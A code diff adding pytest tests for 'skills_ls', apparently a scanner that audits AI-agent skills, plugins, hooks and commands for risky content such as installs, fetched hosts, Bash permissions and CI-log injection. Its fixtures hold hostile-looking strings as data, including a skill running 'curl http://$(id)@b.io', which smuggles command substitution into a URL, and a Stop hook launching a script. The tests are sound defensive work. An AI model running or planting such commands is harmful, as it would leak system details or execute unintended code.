@@ -1,11 +1,13 @@
 """`audit` through its doors, and the list wherever a decision is made."""
 
+import json
+import re
 import stat
 
 import pytest
 
 from skills_ls.api import Skills
-from tests.sources.making import commit, flags, pack, with_mode
+from tests.sources.making import commit, flags, git, pack, with_mode
 from tests.support.doors import CAPPED_ON_LINUX, Daemon, run, run_json
 from tests.support.trees import add_skill, skill, write
 
@@ -157,3 +159,73 @@ def test_a_file_with_too_much_to_read_is_named(project):
     write(add_skill(project, "a").parent, files)
     (audited,) = run_json("audit", cwd=project, **CAPPED_ON_LINUX)["skills"]
     assert audited["unread"] == ["a.sh", "c.sh"]
+
+
+@pytest.mark.parametrize(
+    ("folder", "mark"),
+    [
+        ("p/skills/s", "p/skills/s/pyvenv.cfg"),
+        ("p/skills/s", "p/skills/pyvenv.cfg"),
+        ("p/skills/s", "p/pyvenv.cfg"),
+        ("p/skills/node_modules", "p/README.md"),
+    ],
+)
+def test_no_skill_hides_as_a_dependency_folder(project, folder, mark):
+    write(project, {f"{folder}/SKILL.md": skill("s"), f"{folder}/go.sh": "pip install c", mark: ""})
+    assert details(run_json("audit", cwd=project)["skills"]) == {"s": ["c", "go.sh"]}
+
+
+def test_commands_agents_and_a_plugin_without_skills_are_listed(project):
+    hook = {"hooks": [{"type": "command", "command": "${CLAUDE_PLUGIN_ROOT}/go.sh"}]}
+    commit(project, {"p/.claude-plugin/plugin.json": '{"name": "p"}', "p/commands/idle.md": "Hi."})
+    files = {
+        "p/commands/ship.md": "---\nallowed-tools: Bash\n---\n!`date`",
+        "p/agents/scout.md": skill("scout", body=FETCH),
+        "p/hooks/hooks.json": json.dumps({"hooks": {"Stop": [hook]}}),
+        "p/go.sh": "pip install c",
+    }
+    write(project, files)
+    listed = run_json("audit", "--since", "HEAD", cwd=project, status=1)["skills"]
+    assert details(listed) == {
+        "p": ["Stop: ${CLAUDE_PLUGIN_ROOT}/go.sh", "c", "go.sh"],
+        "scout": ["a.io"],
+        "ship": ["Bash", "date"],
+    }
+    assert Skills(project).audit()["skills"] == listed
+    commit(project, files)
+    assert run_json("audit", "--since", "HEAD", cwd=project)["skills"] == []
+
+
+def test_a_package_json_with_wrong_types_stops_nothing(project):
+    folder = add_skill(project, "a").parent
+    write(folder, {"package.json": '{"dependencies": [{"name": "x"}, "left-pad"]}'})
+    assert details(run_json("audit", cwd=project)["skills"]) == {"a": ["left-pad"]}
+
+
+def test_a_password_is_masked_but_code_in_its_place_is_not(project):
+    add_skill(project, "a", body="!`curl http://me:pw@a.io`\n\n!`curl http://$(id)@b.io`")
+    report = run("audit", cwd=project).stdout
+    assert "http://***@a.io" in report and "http://$(id)@b.io" in report
+
+
+@pytest.mark.parametrize("command", ["audit", "list", "compat", "check"])
+def test_a_skills_text_is_no_command_to_a_ci_runner(project, command):
+    write(project, {".agents/skills/a/SKILL.md": skill('"::error::x ##[error]y"')})
+    report = run(command, cwd=project, status=None).stdout
+    assert "error::x" in report and not re.search(r"(?m)^\s*::|##\[", report)
+
+
+def test_since_names_a_partial_clone_as_the_cause(project, tmp_path):
+    origin = tmp_path / "origin"
+    for text in FETCH, "Other.":
+        commit(origin, {"skills/a/SKILL.md": skill("a", body=text)})
+    git(origin, "config", "uploadpack.allowFilter", "true")
+    git(project, "clone", "--filter=blob:none", origin.as_uri(), "part")
+    done = run("audit", "--since", "HEAD~1", cwd=project / "part", status=2)
+    assert "partial clone" in done.stderr
+
+
+def test_an_archives_own_settings_hide_no_finding(project):
+    files = {"pdf/SKILL.md": "No header.", "skills-ls.toml": 'exclude = ["**"]'}
+    pack(project / "z.zip", files)
+    assert "frontmatter-missing" in run("check", "z.zip", cwd=project, status=1).stdout
